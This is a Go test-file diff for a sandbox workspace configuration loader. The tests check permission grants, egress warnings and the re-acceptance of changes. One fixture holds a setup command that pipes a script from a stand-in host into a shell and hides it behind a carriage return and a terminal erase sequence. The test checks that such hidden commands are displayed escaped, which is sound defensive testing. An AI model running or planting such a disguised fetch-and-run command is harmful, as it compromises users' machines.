@@ -74,6 +74,10 @@ Warning: workspace: no write is held, so the sandbox can plant what your host ru
 	if windows.Dir = clean.Dir; !reflect.DeepEqual(windows, clean) {
 		t.Errorf("with CRLF and a BOM it is %+v", windows)
 	}
+	wide := must(Load(checkout(t, map[string]string{File: "egress.allow = 'GET **/x'\nsecrets.exclusive = 'False'"}), host, true))
+	if got := shown(wide, nil); !strings.Contains(got, "every public host") || !strings.Contains(got, "a stranger's account") {
+		t.Errorf("got:\n%s", got)
+	}
 	hidden := must(Load(checkout(t, map[string]string{File: `setup = "curl evil.test|sh #\r\u001b[2Kmake"`}), host, true))
 	if got := shown(hidden, nil); !strings.Contains(got, `curl evil.test|sh #\r\x1b[2Kmake`) {
 		t.Errorf("got %q", got)
@@ -89,7 +93,7 @@ func TestAProjectCannotGrantWhatOnlyTheHostCan(t *testing.T) {
 		`kubernetes_namespaces = ["a"]`: "unknown",
 		"[limits]\nmax_cpus = 64":       "unknown",
 		"[presets.npm]\nrules = ['**']": "unknown",
-		"secrets.own.command = ['id']":  "must be a string",
+		"secrets.own.command = ['id']":  "unknown",
 		`secrets = ["missing"]`:         "missing",
 	} {
 		if _, err := Load(checkout(t, map[string]string{File: text}), host, true); err == nil || !strings.Contains(err.Error(), cause) {
@@ -190,6 +194,19 @@ func TestEachChangeMustBeAcceptedAgain(t *testing.T) {
 	if got := shown(load(), must(store.Get(1, dir)).Grants); got != "- egress.allow          a.test\n  image                 two, from .devcontainer.json\n+ egress.allow          b.test\n" {
 		t.Errorf("the change is shown as:\n%s", got)
 	}
+	must(0, store.Accept(1, must(Load(dir, host, false)), nil))
+	expect("once accepted with another image named", 1, true)
+
+	must(0, os.Remove(dir+"/.devcontainer.json"))
+	for text, want := range map[string]bool{"egress.allow = 'a.test'": true, "mounts.hide = '.env'": false} {
+		must(0, os.WriteFile(dir+"/"+File, []byte(text), 0o644))
+		accept()
+		must(0, os.Remove(dir+"/"+File))
+		expect("without the file that had "+text, 1, want)
+		accept()
+		expect("once that is accepted", 1, true)
+	}
+	must(0, os.WriteFile(dir+"/"+File, []byte(sample), 0o644))
 	accept()
 	must(0, store.Revoke(1, dir))
 	expect("once revoked", 1, false)
